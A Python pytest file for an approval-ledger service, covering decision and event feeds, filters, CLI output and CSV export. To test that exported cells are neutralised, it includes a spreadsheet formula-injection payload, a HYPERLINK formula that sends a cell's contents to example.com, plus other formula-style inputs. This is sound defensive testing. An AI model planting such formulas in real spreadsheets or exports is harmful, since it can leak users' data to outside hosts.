import csv
import io
from datetime import datetime

import pytest

from requal.rules import spreadsheets
from requal.services.ledger import events
from tests.cli.support import as_json, error_of, printed
from tests.harness.actors import refused
from tests.services.ledger.support import finish, prune
from tests.services.operations.support import Agent, approve, resolve

DAY = 86_400
FORMULA = '=HYPERLINK("https://example.com/?"&A1)'


@pytest.fixture
async def history(server, admin, pm, worker):
    """Ana approves. Later Ben approves too, resolves it and denies another, and a grant is made."""
    ana, ben = await server.actor("ana", "approver"), await server.actor("ben", "approver")
    await admin.post("/v1/policies", target="prod", decision="approve", approvals=2)
    await admin.put("/v1/targets/prod")
    await pm.create("dev", lease_seconds=DAY, deadline_seconds=30 * DAY)
    agent = Agent(worker, await worker.claim("dev"))
    await approve(ana, await agent.propose(), reason="Checked.", ttl_seconds=DAY)
    await server.advance(3600)
    await approve(ben, agent.operation)
    await agent.begin()
    await resolve(ben, await agent.record("unknown"), "succeeded")
    other = await agent.propose(key="other", target="mail", action=FORMULA, arguments={"to": "Zoë"})
    await ben.post(f"/v1/operations/{other.id}/deny", reason="-1")
    await admin.post("/v1/grants", reason="Nights.", scope={"queues": ["etl"]})
    return await pm.list("/v1/decisions")


async def test_each_decision_comes_with_what_it_was_about(history):
    grant, denial, resolution, second, first = history
    assert (first.actor, first.kind, first.reason) == ("ana", "operation.approved", "Checked.")
    assert (first.outcome, second.outcome, resolution.outcome) == ("awaiting_approval", None, "succeeded")
    for one in (first, second, resolution):
        assert (one.task_id, one.target, one.action, one.arguments) == (
            "dev",
            "prod",
            "deploy",
            {"build": 412},
        )
    assert (denial.actor, denial.kind, denial.target) == ("ben", "operation.denied", "mail")
    assert (grant.kind, grant.terms["scope"]["queues"]) == ("grant.approved", ["etl"])
    assert grant.subject == f"grant/{grant.grant_id}"


async def test_the_feed_and_the_decisions_take_the_same_filters(history, admin, pm):
    kinds, later = sorted({one.kind for one in history}), history[-2].at
    for query, expected in (
        ({"actor": "ben"}, history[1:4]),
        ({"target": "prod"}, history[2:]),
        ({"since": later}, history[:4]),
        ({"until": later}, history[4:]),
        ({"since": later, "actor": "ben", "target": "prod", "kind": "operation.resolved"}, history[2:3]),
        ({"actor": "nobody"}, []),
    ):
        assert await pm.list("/v1/decisions", **query) == expected
        feed = await pm.list("/v1/events", **{"kind": kinds, **query})
        assert [event.hash for event in feed] == [one.hash for one in reversed(expected)]
    about = await pm.list("/v1/events", target="prod")
    assert [event.kind for event in about][:2] == ["target.set", "operation.proposed"]
    billing = "Billing (EU)/refunds"
    await admin.put(f"/v1/targets/{billing}")
    assert [event.kind for event in await pm.list("/v1/events", target=billing)] == ["target.set"]
    assert await pm.list("/v1/decisions", target=billing) == []
    assert await pm.list("/v1/decisions", cursor=f"0-{'9' * 18}-task/x") == []

    paged, cursor = [], {}
    while cursor is not None:
        page = await pm.get("/v1/decisions", limit=2, **cursor)
        paged, cursor = paged + page["items"], page.next_cursor and {"cursor": page.next_cursor}
    assert paged == history
    for bad in (
        {"since": "2026-01-01T00:00"},
        {"until": "0001-01-01T00:00+10:00"},
        {"cursor": "x"},
        {"actor": "\0"},
    ):
        for path in ("/v1/events", "/v1/decisions"):
            with refused("invalid_request"):
                await pm.get(path, **bad)


async def test_the_commands_print_a_table_json_and_csv(server, history, monkeypatch):
    monkeypatch.setattr(events, "_EVENTS_READ_AT_ONCE", 2)  # so that most pages are empty
    to = {"token": server.admin.token, "env": {"REQUAL_URL": server.url}}
    assert len((await printed("events --actor ben", **to)).splitlines()) == 3
    table = await printed("decisions --actor ana --since 2000-01", **to)
    assert 'deploy {"build": 412}' in table and "(awaiting_approval)" in table and "ben" not in table
    day = datetime.fromisoformat(history[0].at).astimezone().date()
    assert (await as_json(f"decisions --since {day} --until {day} --kind grant.approved", **to))[
        "items"
    ] == history[:1]

    text = await printed("decisions --csv", **to)
    rows = list(csv.DictReader(io.StringIO(text.removeprefix("\ufeff"))))
    assert text.startswith("\ufeff") and [row["hash"] for row in rows] == [one.hash for one in history]
    assert [rows[1][name] for name in ("action", "arguments", "reason")] == [
        f"'{FORMULA}",
        '{"to":"Zoë"}',
        "'-1",
    ]
    assert len((await printed("decisions --csv --limit 1", **to)).splitlines()) == 2
    assert "2027-03-01" in await error_of("decisions --since 03/04/2026", exits=2, **to)


@pytest.mark.parametrize(
    ("text", "cell"),
    [
        *((text, f"'{text}") for text in ("=1+1", "+1", "-x", "@SUM(A1)", " =1", '"=1', "\uff1d1", "'a")),
        *((text, f"'{text}") for text in ("007", "1e5", "2026-11", "1/2", "$5", "TRUE")),
        *((text, text) for text in ("POST /v1/refunds", "3 retries", "a=b", '{"a":-1}', "a; b")),
        ("a;=1\t+2\n@3", "a;'=1\t'+2\n'@3"),
        pytest.param("😀" * 20_000, "😀" * 16_000 + " [cut: the JSON has it all]", id="long"),
    ],
)
def test_a_cell_stays_text(text, cell):
    assert spreadsheets.cell(text) == cell


async def test_decisions_are_pruned_with_their_events(server, admin, pm, worker):
    await finish(pm, worker, "a", outcome="failed")
    await admin.recover("a")
    await worker.run("a")
    assert [one.kind for one in await pm.list("/v1/decisions")] == ["grant.approved"]
    for incident in await pm.list("/v1/incidents"):
        await pm.post(f"/v1/incidents/{incident.id}/close")
    await prune(server)
    assert await server.count("decisions") == 0
